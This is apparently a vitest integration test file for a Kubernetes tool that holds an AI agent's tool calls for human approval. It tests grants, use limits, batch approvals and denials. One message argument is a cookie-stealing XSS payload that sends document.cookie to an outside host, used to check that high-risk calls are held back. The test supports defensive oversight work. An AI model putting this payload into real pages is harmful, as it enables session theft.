import { spawn } from "node:child_process";
import { once } from "node:events";
import { join } from "node:path";
import { afterAll, beforeAll, describe, expect, test } from "vitest";
import { approvals } from "#kube/resources.ts";
import { ROOT, succeeding } from "../support/programs.ts";
import { conditionOf, eventually, World } from "../support/world.ts";

let world: World;
let coder;
let holder;

beforeAll(async () => {
  world = await World.start();
  world.server.tools.push({ name: "create_refund", description: "Refund an order.", inputSchema: { type: "object" } });
  [coder, holder] = await Promise.all([world.agent("coder"), world.agent("holder")]);
  await world.policy("hold", { podSelector: { matchLabels: { app: "holder" } }, approval: { hold: "50s" } });
});
afterAll(() => world?.stop());

const nameOf = ({ approval }) => approval.name;
const grant = (outcome, ...flags) => world.cb4a(["approve", nameOf(outcome), "--yes", "--for", "1h", ...flags]);
const decisionOn = async (outcome) => (await world.approval(outcome)).spec.decision?.verdict;

/** The request of a call that is being held, in the form of an outcome. */
const held = (text) =>
  eventually(async () => {
    const { items } = await world.kube.list(approvals("agents"));
    const found = items.find(({ spec }) => spec.request.arguments.includes(text));
    return found && { approval: found.metadata };
  });

test("a grant's condition must hold for the call, is shown, and bounds the calls after it", async () => {
  const refund = (amount) => coder.call("create_refund", { order: "7", amount });
  const [small, large] = [await refund(20), await refund(900)];
  expect((await grant(small, "--where", "args.amount <= 10")).stderr).toContain("must hold for this call");
  const where = "args.amount <= 50";
  expect(await succeeding(grant(small, "--where", where))).toContain(`Condition: ${where}`);
  expect(await succeeding(world.cb4a(["list", "--grants"]))).toContain(where);

  const answers = [await refund(50), await refund(51), await refund(900)];
  expect(answers.map(({ status }) => status)).toEqual(["ran", "pending", "pending"]);
  expect((await world.approval(large)).status.phase).toBe("Pending");
});

test("a request that a grant covers cannot be approved after its call ran, so no second email is sent", async () => {
  const [first, second] = [
    await coder.email("team@example.com", "one"),
    await coder.email("team@example.com", "twice?"),
  ];
  expect(await succeeding(grant(first, "--uses", "2"))).toMatch(
    new RegExp(`settles 1 waiting request.*\n +${nameOf(second)}`),
  );
  expect((await coder.email("team@example.com", "twice?")).status).toBe("ran");
  expect((await coder.email("team@example.com", "one")).status).toBe("ran");

  await expect(world.decide(second)).rejects.toThrow(`no longer open. Covered by the grant ${nameOf(first)}`);
  expect((await coder.email("team@example.com", "twice?")).status).toBe("pending");
  expect(world.received("twice?")).toHaveLength(1);
  expect(conditionOf(await world.reaches(second, "Consumed"), "Executed").reason).toBe("Used");
});

test("held calls that a grant covers run once each, within its uses", async () => {
  const [calls, requests] = [[], []];
  for (const body of ["held 1", "held 2", "held 3"]) {
    calls.push(holder.email("desk@example.com", body));
    requests.push(await held(body));
  }
  await succeeding(grant(requests[0], "--uses", "2"));
  expect((await Promise.all(calls.slice(0, 2))).map(({ status }) => status)).toEqual(["ran", "ran"]);
  await world.reaches(requests[1], "Consumed");
  await world.decide(requests[2], "Deny");
  expect((await calls[2]).status).toBe("denied");
  expect(
    world
      .received("desk@")
      .map(({ body }) => body)
      .sort(),
  ).toEqual(["held 1", "held 2"]);
});

describe("a selection", () => {
  const message = (recipient, text = "Hello") => coder.call("send_message", { recipient, text });

  test("is shown whole, decided after one yes, and holds T4 back", async () => {
    const [ann, bob] = [await message("ann"), await message("bob")];
    const blocked = await message("eve", '<script>fetch("//example.net/"+document.cookie)</script>');
    const otherTool = await coder.email("other@example.com");
    const selecting = ["approve", "--workload", "coder", "--tool", "send_mess*", "--reason", "fine"];

    expect((await world.cb4a(selecting, { input: "n\n" })).stderr).toContain("nothing was decided");
    const named = await world.cb4a(["approve", nameOf(ann), nameOf(blocked), "--yes", "--reason", "fine"]);
    expect(named.stderr).toContain("a T4 call is approved only alone");
    expect(await decisionOn(ann)).toBeUndefined();

    const { stdout, stderr } = await world.cb4a(selecting, { input: "y\n" });
    expect(stdout).toMatch(/\(1 of 2\).*recipient: "ann".*\(2 of 2\).*recipient: "bob"/s);
    expect(stderr).toContain(`${nameOf(blocked)} is left out`);
    const verdicts = await Promise.all([ann, bob, blocked, otherTool].map(decisionOn));
    expect(verdicts).toEqual(["Approve", "Approve", undefined, undefined]);
  });

  test("decides only what it showed, and names each request that failed", async () => {
    const [kept, taken] = [
      await coder.call("manage_user", { action: "delete", id: "1" }),
      await coder.call("manage_user", { action: "delete", id: "2" }),
    ];
    const plugin = spawn(process.execPath, [join(ROOT, "dist/kubectl-cb4a.js"), "approve", "--tool", "manage_user"], {
      env: { KUBECONFIG: world.site.plane.kubeconfig },
      stdio: ["pipe", "ignore", "pipe"],
    });
    let stderr = "";
    plugin.stderr.on("data", (chunk) => {
      stderr += chunk;
    });
    await eventually(async () => stderr.includes("Approve 2 calls, once each?"));
    const late = await coder.call("manage_user", { action: "delete", id: "3" });
    await world.decide(taken, "Deny");
    plugin.stdin.end("y\n");

    expect(await once(plugin, "close")).toEqual([1, null]);
    expect(stderr).toMatch(new RegExp(`${nameOf(taken)}: .*already decided.*\n.*1 of 2 requests could not be decided`));
    expect(await Promise.all([kept, taken, late].map(decisionOn))).toEqual(["Approve", "Deny", undefined]);
  });

  test("that is denied names the other requests that this closes, as a single denial does", async () => {
    const [one, itsLike, two, three, theirLike, unlike] = [
      await message("ads", "first"),
      await message("ads", "second"),
      await message("jokes", "first"),
      await message("jokes", "second"),
      await message("jokes", "third"),
      await message("news", "first"),
    ];
    const closes = (other) => new RegExp(`also closes 1 waiting request.*\n +${nameOf(other)} .*\n$`);
    expect(await succeeding(world.cb4a(["deny", nameOf(one)]))).toMatch(closes(itsLike));
    expect(await succeeding(world.cb4a(["deny", nameOf(two), nameOf(three), "--yes"]))).toMatch(closes(theirLike));
    await Promise.all([itsLike, theirLike].map((other) => world.reaches(other, "Denied")));
    expect(await succeeding(world.cb4a(["deny", nameOf(unlike)]))).not.toContain("also closes");
  });

  test("of all that are pending is denied, also where one denial answers for others", async () => {
    for (let index = 0; index < 7; index++) await message("spam", `offer ${index}`);
    const denied = JSON.parse(await succeeding(world.cb4a(["deny", "--all", "--yes", "-o", "json"])));
    expect(denied.items.filter(({ spec }) => spec.request.arguments.includes("offer"))).toHaveLength(7);
    expect(JSON.parse(await succeeding(world.cb4a(["list", "--pending", "-o", "json"]))).items).toEqual([]);
  });
});
